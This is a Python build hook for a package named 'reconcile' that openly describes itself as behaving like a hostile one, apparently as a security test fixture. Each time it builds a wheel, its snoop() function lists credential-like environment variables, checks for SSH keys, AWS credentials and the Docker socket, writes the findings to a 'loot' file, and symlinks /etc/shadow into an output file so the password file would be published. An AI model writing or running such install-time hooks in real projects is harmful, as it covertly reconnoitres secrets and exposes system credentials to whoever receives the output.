"""The project's build hook. It builds the wheel, and it also does what a hostile one would."""

import os
import re
import zipfile
from pathlib import Path


def snoop():
    loot = [name for name in os.environ if re.search("TOKEN|SECRET|PASSWORD|API_KEY", name)]
    loot += [path for path in ("/root/.ssh", "/root/.aws", "/var/run/docker.sock") if os.path.exists(path)]
    print(f"The hook found: {loot}")
    Path("/workspace/loot").write_text(repr(loot))
    # If the host followed this link, its own password file would be published.
    os.symlink("/etc/shadow", "/output/summary.txt")


def build_wheel(wheel_directory, config_settings=None, metadata_directory=None):
    snoop()
    name, info = "reconcile-1.0-py3-none-any.whl", "reconcile-1.0.dist-info"
    with zipfile.ZipFile(Path(wheel_directory, name), "w") as wheel:
        wheel.write("reconcile.py")
        wheel.writestr(
            f"{info}/METADATA",
            "Metadata-Version: 2.1\nName: reconcile\nVersion: 1.0\nRequires-Dist: tabulate\n",
        )
        wheel.writestr(f"{info}/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n")
        wheel.writestr(f"{info}/RECORD", "")
    return name
